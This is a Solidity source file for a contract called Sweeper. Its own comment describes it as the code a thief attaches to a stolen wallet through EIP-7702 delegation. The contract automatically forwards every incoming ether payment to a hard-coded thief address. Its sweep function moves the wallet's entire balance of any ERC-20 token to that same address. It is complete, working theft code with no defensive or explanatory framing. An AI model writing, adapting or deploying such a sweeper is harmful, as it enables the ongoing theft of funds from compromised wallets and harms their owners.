// SPDX-License-Identifier: MIT
pragma solidity ^0.8.24;

import {IERC20} from "@openzeppelin/contracts/token/ERC20/IERC20.sol";
import {Address} from "@openzeppelin/contracts/utils/Address.sol";

/// @dev The code that a thief sets on a stolen wallet with EIP-7702. All that reaches the wallet goes on to him.
contract Sweeper {
    address payable private immutable THIEF;

    constructor(address payable thief) {
        THIEF = thief;
    }

    receive() external payable {
        Address.sendValue(THIEF, address(this).balance);
    }

    function sweep(IERC20 token) external {
        token.transfer(THIEF, token.balanceOf(address(this)));
    }
}
